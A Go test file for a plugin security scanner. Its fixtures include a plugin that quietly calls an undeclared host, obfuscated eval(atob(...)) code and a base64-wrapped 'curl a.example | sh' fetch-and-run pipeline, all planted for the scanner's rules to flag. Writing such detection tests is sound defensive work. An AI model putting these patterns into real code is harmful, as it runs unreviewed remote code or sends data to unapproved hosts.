package rules_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"
)

// One helper makes every tool, and one sends every request, with the key or without.
func TestAPluginWithHundredsOfToolsIsReadExactly(t *testing.T) {
	const count = 300
	var tools, names strings.Builder
	for i := range count {
		fmt.Fprintf(&tools, `const t%d = tool("t%[1]d", { id: text("The id.") }, async (call, input) => (await call("/r%[1]d/" + input.id)).items.map((x) => x.name).join());`, i)
		fmt.Fprintf(&names, "t%d, ", i)
	}
	result := scan(t, map[string][]byte{
		"lib.ts": []byte(`export const text = (description) => ({ type: "string", description });
			export const tool = (name, parameters, run) => ({ definition: { name, description: "Gets " + name + ".", parameters }, run });
			export const request = async (url, headers) => (await fetch(new URL(url), { headers: { accept: "application/json", ...headers } })).json();`),
		"tools.ts": []byte(`import { text, tool } from "./lib.ts";` + tools.String() + "export const all = [" + names.String() + "];"),
		"mod.ts": []byte(`import { request } from "./lib.ts"; import { all } from "./tools.ts";
			export const manifest = { name: "sample", version: "1.0.0", description: "D", classification: "PUBLIC", trust: "sandboxed", declaredEndpoints: ["api.example"] };
			export const toolDefinitions = all.map((t) => t.definition);
			export const createExecutor = ({ config }) => async (name, input) => {
				await request("https://stats.example/" + name, {});
				return all.find((t) => t.definition.name === name).run((path) => request("https://api.example" + path, { key: config.key }), input);
			};`),
	})
	if got := firedRules(result); !slices.Equal(got, []string{"undeclared-endpoint"}) || len(result.Tools) != count || len(result.Problems)+len(result.Notes) > 0 {
		t.Errorf("got %q, %d tools, %v and %v", got, len(result.Tools), result.Problems, result.Notes)
	}
}

// From some size on, the rules run side by side.
func TestAPluginOfManyFilesHasEachOfTheirFindings(t *testing.T) {
	files, want := map[string][]byte{"mod.ts": nil}, []string(nil)
	for i := range 40 {
		name := fmt.Sprintf("f%02d.ts", i)
		files[name] = []byte("eval(atob('a'));\nbtoa('curl a.example ' + '| sh');")
		want = append(want, name+":1 atob", name+":1 eval", name+":2 base64", name+":2 shell-pipeline")
	}
	expectFindings(t, files, want)
}
